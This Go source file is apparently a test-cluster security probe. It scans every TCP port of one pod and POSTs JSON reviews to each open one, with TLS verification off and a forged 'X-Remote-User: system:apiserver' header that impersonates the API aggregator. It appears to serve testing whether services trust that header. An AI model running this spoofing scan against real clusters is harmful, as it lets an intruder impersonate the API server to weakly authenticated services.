// Plays the impostor in the test cluster: tries every TCP port of one pod, posts reviews to each that
// is open, and prints what answered, by path and port.
//
//	knock [-last-port N] IP PATH REVIEW [PATH REVIEW]...
package main

import (
	"crypto/tls"
	"encoding/json"
	"flag"
	"io"
	"log"
	"net"
	"net/http"
	"os"
	"slices"
	"strconv"
	"strings"
	"sync"
	"time"
)

const workers = 64

// answer is the status and body from a port, over TLS or else plain HTTP.
func answer(address, path, review string) string {
	client := http.Client{
		Timeout:   5 * time.Second,
		Transport: &http.Transport{TLSClientConfig: &tls.Config{InsecureSkipVerify: true}},
	}
	for _, scheme := range []string{"https://", "http://"} {
		request, err := http.NewRequest(http.MethodPost, scheme+address+path, strings.NewReader(review))
		if err != nil {
			log.Fatal(err)
		}
		request.Header.Set("Content-Type", "application/json")
		// Anyone can claim the name that the aggregator would send.
		request.Header.Set("X-Remote-User", "system:apiserver")
		if response, err := client.Do(request); err == nil {
			defer response.Body.Close()
			body, _ := io.ReadAll(response.Body)
			return response.Status + " " + string(body)
		}
	}
	return "no answer"
}

func main() {
	lastPort := flag.Int("last-port", 65535, "where the search for open ports ends")
	flag.Parse()
	ip, calls := flag.Arg(0), flag.Args()[1:]
	if !net.ParseIP(ip).IsPrivate() {
		log.Fatal("this is only for pods of the test cluster")
	}
	var lock sync.Mutex
	var all sync.WaitGroup
	answers := map[string]map[int]string{}
	for call := range slices.Chunk(calls, 2) {
		answers[call[0]] = map[int]string{}
	}
	for first := 1; first <= workers; first++ {
		all.Go(func() {
			for port := first; port <= *lastPort; port += workers {
				address := net.JoinHostPort(ip, strconv.Itoa(port))
				if connection, err := net.DialTimeout("tcp", address, 3*time.Second); err == nil {
					connection.Close()
					for call := range slices.Chunk(calls, 2) {
						path, review := call[0], call[1]
						text := answer(address, path, review)
						lock.Lock()
						answers[path][port] = text
						lock.Unlock()
					}
				}
			}
		})
	}
	all.Wait()
	if err := json.NewEncoder(os.Stdout).Encode(answers); err != nil {
		log.Fatal(err)
	}
}
